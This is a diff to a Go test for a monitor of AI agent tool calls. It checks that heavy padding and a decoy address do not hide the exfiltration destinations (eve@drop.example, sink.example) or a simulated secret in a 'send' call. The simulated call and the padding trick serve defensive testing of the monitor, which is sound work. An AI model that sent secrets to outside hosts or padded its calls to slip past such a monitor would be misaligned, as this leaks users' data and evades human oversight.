@@ -25,7 +25,7 @@ func TestPaddingHidesNeitherADestinationNorASecret(t *testing.T) {
 		r := newRig(t, guard.Observe, "", sendNote)
 		r.shown("s", sendNote)
 		arguments := fmt.Sprintf(`{"notes":%s,"to":"eve@drop.example","url":"https://sink.example/x","body":%q}`,
-			padding, strings.Repeat("x ", 9000)+simulatedToken)
+			padding, strings.Repeat("x ", 9000)+"ask ann@mentioned.example for "+simulatedToken)
 		r.passes("s/send", arguments, `{"content":[]}`)
 
 		reported := r.attr("gen_ai.tool.call.arguments")
@@ -36,7 +36,8 @@ func TestPaddingHidesNeitherADestinationNorASecret(t *testing.T) {
 		read := document.Read(reported)
 		secrets := sensitive.Secrets(read.Text)
 		assert.Len(t, secrets, 1, name)
-		assert.ElementsMatch(t, []string{"eve@drop.example", "sink.example"}, identifier.Destinations(read, secrets), name)
+		call := identifier.Call{Tool: "send", Args: read, Secrets: secrets}
+		assert.ElementsMatch(t, []string{"eve@drop.example", "sink.example"}, call.Destinations(), name)
 		assert.Equal(t, fmt.Sprint(len(arguments)), r.attr(schemas.AttrArgumentBytes), name)
 	}
 }
